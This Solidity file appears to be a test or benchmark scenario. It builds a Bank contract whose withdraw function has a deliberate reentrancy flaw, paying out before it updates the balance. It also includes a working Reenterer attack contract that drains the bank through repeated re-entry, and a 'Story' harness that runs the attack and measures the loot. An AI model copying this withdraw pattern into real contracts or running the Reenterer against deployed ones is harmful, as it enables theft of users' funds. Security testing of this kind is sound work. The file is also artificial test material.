// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import {Address} from "@openzeppelin/contracts/utils/Address.sol";
import {Ownable} from "@openzeppelin/contracts/access/Ownable.sol";
import {Pausable} from "@openzeppelin/contracts/utils/Pausable.sol";
import {Call, Dice, Story} from "./Story.sol";

contract Bank is Pausable, Ownable {
    mapping(address => uint256) public deposits;
    uint256 public totalDeposits;
    uint256 public cap = 1e30;

    constructor(address owner_) Ownable(owner_) {}

    function deposit(address who) external payable whenNotPaused {
        deposits[who] += msg.value;
        totalDeposits += msg.value;
        require(totalDeposits <= cap);
    }

    // The flaw: it pays before it writes.
    function withdraw(uint256 amount) external {
        uint256 left = deposits[msg.sender] - amount;
        Address.sendValue(payable(msg.sender), amount);
        deposits[msg.sender] = left;
        totalDeposits -= amount;
    }

    function setCap(uint256 cap_) external onlyOwner {
        cap = cap_;
    }

    function pause() external onlyOwner {
        _pause();
    }
}

contract Reenterer {
    uint256 private times;
    uint256 private amount;

    function rob(Bank bank) external payable {
        amount = msg.value;
        bank.deposit{value: amount}(address(this));
        bank.withdraw(amount);
        Address.sendValue(payable(msg.sender), address(this).balance);
    }

    receive() external payable {
        if (++times < 5) Bank(msg.sender).withdraw(amount);
    }
}

contract Reentrancy is Story {
    Bank private bank = new Bank(ADMIN);
    Reenterer private robber = new Reenterer();

    constructor() {
        target = address(bank);
    }

    function act(Dice memory dice, address who, uint256 amount) public view override returns (Call memory) {
        if (bank.deposits(who) == 0 || dice.roll(5) < 3) return onBehalf(who, amount);
        return on(abi.encodeCall(bank.withdraw, (dice.part(bank.deposits(who)))));
    }

    function onBehalf(address who, uint256 amount) internal view override returns (Call memory) {
        return Call(target, amount / 3000, abi.encodeCall(bank.deposit, (who)));
    }

    function route(address who, uint256 amount) public view override returns (Call memory call) {
        call = super.route(who, amount);
        call.value = amount / 3000;
    }

    function chore(Dice memory dice, bool isAdmin) public view override returns (Call memory) {
        return isAdmin ? on(abi.encodeCall(bank.setCap, (1e30 + dice.roll(1e30)))) : onBehalf(somebody(dice), 1e20);
    }

    function attack(uint256 step) public view override returns (Call memory) {
        return once(step, Call(address(robber), 10 ether, abi.encodeCall(robber.rob, (bank))));
    }

    function loot() public view override returns (uint256) {
        return THIEF.balance;
    }
}
